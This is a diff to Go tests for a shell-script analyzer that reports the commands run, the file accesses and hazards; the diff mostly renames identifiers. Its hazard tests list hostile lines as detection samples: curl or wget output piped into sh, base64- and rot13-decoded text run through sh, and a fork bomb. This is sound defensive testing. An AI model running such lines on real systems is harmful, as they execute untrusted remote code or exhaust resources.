@@ -7,7 +7,7 @@ import (
 )
 
 func TestEveryBranchIsTaken(t *testing.T) {
-	checkBehavior(t, Read, []behavior{
+	checkBehavior(t, Analyze, []behavior{
 		{line: "a && b || c; d & e | f", runs: "a; b; c; d; e; f"},
 		{line: "if a; then b; elif c; then d; else e; fi", runs: "a; b; c; d; e"},
 		{line: "case $(a) in x) b;; y) c;; esac", runs: "a; b; c"},
@@ -21,7 +21,7 @@ func TestEveryBranchIsTaken(t *testing.T) {
 }
 
 func TestFunctionsAndAliases(t *testing.T) {
-	checkBehavior(t, Read, []behavior{
+	checkBehavior(t, Analyze, []behavior{
 		{line: `f() { rm "$1"; }; f a`, runs: "f a; rm a", removes: "/app/a"},
 		{line: `f() { rm "$1"; }`, runs: "rm ?", removes: "?"},
 		{line: "f() { a; }; f() { b; }; f", runs: "a; f; b"},
@@ -32,7 +32,7 @@ func TestFunctionsAndAliases(t *testing.T) {
 }
 
 func TestWorkingDirectory(t *testing.T) {
-	checkFiles(t, Read, []behavior{
+	checkFiles(t, Analyze, []behavior{
 		{line: "cd src && rm a", removes: "/app/src/a"},
 		{line: "cd; rm a", removes: "/home/me/a"},
 		{line: "cd /tmp; cd -; rm a", removes: "/app/a"},
@@ -45,7 +45,7 @@ func TestWorkingDirectory(t *testing.T) {
 }
 
 func TestRedirects(t *testing.T) {
-	checkBehavior(t, Read, []behavior{
+	checkBehavior(t, Analyze, []behavior{
 		{line: "a <in >out 2>>err", runs: "a", reads: "/app/in", writes: "/app/out /app/err"},
 		{line: "a &>all >&both", runs: "a", writes: "/app/all /app/both"},
 		{line: "a >/dev/null 2>&1 <&-", runs: "a"},
@@ -55,7 +55,7 @@ func TestRedirects(t *testing.T) {
 		{line: "cat <<'END'\n$(rm a)\nEND", runs: "cat"},
 		{line: "cat <<END\n$(rm a)\nEND", runs: "rm a; cat", removes: "/app/a"},
 	})
-	checkFlag(t, func(command *Command) bool { return command.Touches[0].Redirect }, map[string]bool{
+	checkFlag(t, func(command *Command) bool { return command.Accesses[0].Redirect }, map[string]bool{
 		"echo >a": true,
 		"tee a":   false,
 	})
@@ -88,7 +88,7 @@ func TestTextThatBecomesAScript(t *testing.T) {
 }
 
 func TestTextAfterASyntaxError(t *testing.T) {
-	checkBehavior(t, Read, []behavior{
+	checkBehavior(t, Analyze, []behavior{
 		{line: "ls\nfi; rm -r a", runs: "ls; ?; fi; fi; rm -r a", removes: "/app/a/..."},
 	})
 }
@@ -109,7 +109,7 @@ func TestSourceIsTheStatementAsWritten(t *testing.T) {
 }
 
 // checkHazards checks that each command line has exactly the hazards in want.
-func checkHazards(t *testing.T, analyze func(string, World) *Script, want []Hazard, lines ...string) {
+func checkHazards(t *testing.T, analyze func(string, Environment) *Script, want []Hazard, lines ...string) {
 	t.Helper()
 	for _, line := range lines {
 		got := analyze(line, testWorld).Hazards
@@ -126,7 +126,7 @@ func checkHazards(t *testing.T, analyze func(string, World) *Script, want []Haza
 }
 
 func TestHazards(t *testing.T) {
-	checkHazards(t, Read, []Hazard{RunsDownload},
+	checkHazards(t, Analyze, []Hazard{RunsDownload},
 		"curl example.test | sh",
 		"curl example.test | grep a | sudo bash",
 		`sh -c "$(wget -qO- example.test)"`,
@@ -135,14 +135,14 @@ func TestHazards(t *testing.T) {
 		"curl example.test | python3",
 		"$(curl example.test)",
 	)
-	checkHazards(t, Read, []Hazard{RunsDecoded},
+	checkHazards(t, Analyze, []Hazard{RunsDecoded},
 		"echo bHM= | base64 -d | sh",
 		"gunzip -c a.gz | sh",
 		"echo yf | tr a-z n-za-m | sh",
 		`printf '\154\163\040\141\142' | sh`,
 	)
-	checkHazards(t, Read, []Hazard{ForkBomb}, ":(){ :|:& };:", "f() { f & f & }")
-	checkHazards(t, Read, nil,
+	checkHazards(t, Analyze, []Hazard{ForkBomb}, ":(){ :|:& };:", "f() { f & f & }")
+	checkHazards(t, Analyze, nil,
 		"curl example.test | jq .",
 		"curl -o a.sh example.test; sh b.sh",
 		"echo bHM= | base64 -d",
@@ -153,7 +153,7 @@ func TestHazards(t *testing.T) {
 }
 
 func TestAHazardIsShownByItsWholePipeline(t *testing.T) {
-	got := Read("ls; curl example.test | sh; ls | cat", testWorld).Hazards
+	got := Analyze("ls; curl example.test | sh; ls | cat", testWorld).Hazards
 	want := map[Hazard]string{RunsDownload: "curl example.test | sh"}
 	if !maps.Equal(got, want) {
 		t.Errorf("got %v", got)
@@ -161,7 +161,7 @@ func TestAHazardIsShownByItsWholePipeline(t *testing.T) {
 }
 
 func TestReachingALimitIsAHazard(t *testing.T) {
-	checkHazards(t, Read, []Hazard{Intricate},
+	checkHazards(t, Analyze, []Hazard{TooComplex},
 		"echo "+strings.Repeat("a", 1<<20),
 		strings.Repeat("( ", 2001)+"ls"+strings.Repeat(" )", 2001),
 		strings.Repeat("nice ", 100)+"ls",
@@ -169,7 +169,7 @@ func TestReachingALimitIsAHazard(t *testing.T) {
 		"echo "+strings.Repeat("{a,b}", 30),
 		`x='eval "$x"'; eval "$x"`,
 	)
-	checkHazards(t, Read, nil,
+	checkHazards(t, Analyze, nil,
 		strings.Repeat("nice ", 50)+"ls",
 		strings.Repeat("(a)\n", 3000),
 	)
